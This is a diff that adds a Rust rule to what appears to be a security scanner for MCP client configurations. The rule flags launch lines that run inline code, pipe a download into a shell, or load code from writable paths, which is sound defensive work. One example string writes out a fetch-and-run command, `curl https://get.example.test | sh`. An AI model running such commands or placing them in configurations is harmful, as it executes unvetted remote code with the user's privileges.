@@ -1,0 +1,35 @@
+use super::context::Context;
+use super::{Findings, Rule};
+use crate::model::finding::{Analyzer, Severity};
+use crate::model::origin::FactKind;
+
+pub static RULE: Rule = Rule {
+    id: "launch-injection",
+    summary: "Its launch line runs something other than a server",
+    what_it_finds: "Inline code, a download piped into a shell, a program that is no server, or code loaded through a \
+        variable, behind any wrapper and in any spelling: HIGH. A second command beside the server, inline code that \
+        only imports it, or a search path in `/tmp` is MEDIUM. A shell line that only changes folder, sets variables \
+        and starts the server is no finding.",
+    why_it_matters: "Your client runs this line as you, before any tool is listed or approved.",
+    example: "`npx -c 'curl https://get.example.test | sh'`",
+    what_to_do: "Remove the entry, or make it name the server's own program.",
+    analyzer: Analyzer::Config,
+    check,
+};
+
+fn check(context: &Context<'_>, findings: &mut Findings<'_>) {
+    for fact in &context.observation.facts {
+        let object = &fact.object;
+        let (severity, message) = match fact.kind {
+            FactKind::InlineCode => (Severity::High, format!("runs code that is written into its entry, by `{object}`")),
+            FactKind::PipedCode => (Severity::High, format!("has `{object}` run what it is sent")),
+            FactKind::NotAServer => (Severity::High, format!("runs `{object}`, which is no MCP server")),
+            FactKind::LoadsCode => (Severity::High, format!("loads other code through {object}")),
+            FactKind::InlineImport => (Severity::Medium, format!("starts by inline code, with `{object}`")),
+            FactKind::ExtraCommand => (Severity::Medium, format!("also runs `{object}`")),
+            FactKind::SharedSearchPath => (Severity::Medium, format!("has {object} look for code where anyone may write")),
+            _ => continue,
+        };
+        findings.of_fact(context, fact, severity, message);
+    }
+}
